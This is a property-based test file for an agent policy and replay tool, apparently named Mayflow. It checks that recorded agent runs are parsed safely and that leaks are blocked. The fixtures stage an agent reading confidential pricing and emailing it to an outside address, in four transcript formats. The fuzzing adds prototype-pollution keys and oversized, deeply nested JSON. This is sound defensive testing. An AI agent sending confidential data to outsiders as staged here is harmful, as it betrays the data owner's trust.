import { writeFileSync } from "node:fs";
import { join } from "node:path";
import fc from "fast-check";
import { expect, test } from "vitest";
import { replayRun } from "../../src/audit/replay.ts";
import { runLines } from "../../src/audit/replay-report.ts";
import { parseRun, readRuns } from "../../src/audit/traces.ts";
import { loadPolicy } from "../../src/policy/load.ts";
import { Rules } from "../../src/policy/rules.ts";
import { CANARY, scratch } from "../support/world.ts";

const rules = new Rules((await loadPolicy("examples/office/mayflow.yaml")).policy);
const LEAK = { to: "eve@rival.example", body: CANARY };
const called = (id, name, args) => ({ id, function: { name, arguments: JSON.stringify(args) } });

/** One run in each form that is read: it reads prices, and mails an outsider. */
const RUNS = [
  {
    id: 1,
    prompt: "Go.",
    steps: [
      { turn: 1, tool: "read_pricing", args: {}, text: CANARY, value: { price: CANARY } },
      { turn: 2, tool: "send_email", args: LEAK },
    ],
    answer: "Done.",
  },
  {
    messages: [
      { role: "user", content: "Go." },
      { role: "assistant", content: null, tool_calls: [called("a", "read_pricing", {})] },
      { role: "tool", tool_call_id: "a", content: CANARY },
      { role: "assistant", content: "", tool_calls: [called("b", "send_email", LEAK)] },
    ],
  },
  {
    system: "Help.",
    messages: [
      { role: "assistant", content: [{ type: "tool_use", id: "a", name: "read_pricing", input: {} }] },
      { role: "user", content: [{ type: "tool_result", tool_use_id: "a", content: [{ type: "text", text: CANARY }] }] },
      { role: "assistant", content: [{ type: "tool_use", id: "b", name: "send_email", input: LEAK }] },
    ],
  },
  {
    input: [
      { type: "function_call", call_id: "a", name: "read_pricing", arguments: "{}" },
      { type: "function_call_output", call_id: "a", output: CANARY },
    ],
    output: [{ type: "function_call", call_id: "b", name: "send_email", arguments: JSON.stringify(LEAK) }],
  },
];

const placesIn = (value) =>
  typeof value === "object" && value
    ? Object.keys(value).flatMap((key) => [[value, key], ...placesIn(value[key])])
    : [];
const odd = fc.oneof(
  fc.jsonValue({ maxDepth: 2 }),
  fc.constantFrom("__proto__", "constructor", "#answer", "", "\ud800", [[]], [null], { toString: 1 }, [
    { toString: 1 },
  ]),
);

test("no mangled run crashes a replay, is quoted in its error, or lets the prices out", async () => {
  const seen = { refused: 0, stopped: 0 };
  const edits = fc.array(fc.tuple(fc.nat(), fc.option(odd, { nil: undefined })), { minLength: 1, maxLength: 3 });
  const property = fc.asyncProperty(fc.constantFrom(...RUNS), edits, async (clean, changes) => {
    const mangled = structuredClone(clean);
    for (const [at, value] of changes) {
      const places = placesIn(mangled);
      const [holder, key] = places[at % places.length] ?? [{}, ""];
      holder[key] = structuredClone(value);
    }
    try {
      const run = parseRun(JSON.parse(JSON.stringify(mangled)), "runs:1");
      const replayed = await replayRun(rules, run);
      runLines(run, replayed);
      const [read, send] = run.steps;
      const sameTurn = read?.turn != null && read.turn === send?.turn;
      if (read?.tool !== "read_pricing" || send?.args?.to !== LEAK.to || sameTurn) return;
      expect(replayed.steps[1].verdict).not.toBe("allow");
      seen.stopped++;
    } catch (error) {
      if (error.name !== "MayflowError") throw error;
      expect(error.message).not.toContain(CANARY);
      seen.refused++;
    }
  });
  await fc.assert(property, { seed: 1, numRuns: Number(process.env.RUNS ?? 3000) });
  expect(Math.min(seen.refused, seen.stopped)).toBeGreaterThan(300);
});

test.each([
  [`{"steps":[],"x":${"[".repeat(2e6)}`, "nested more than 1000 levels"],
  [`{"steps":[],"x":[${"0,".repeat(4e6)}0]}`, "more than 4,000,000 values"],
])("a run past a limit is refused unparsed (%#)", async (line, cause) => {
  const file = join(scratch(), "runs.jsonl");
  writeFileSync(file, line);
  await expect(readRuns(file).next()).rejects.toThrow(cause);
});
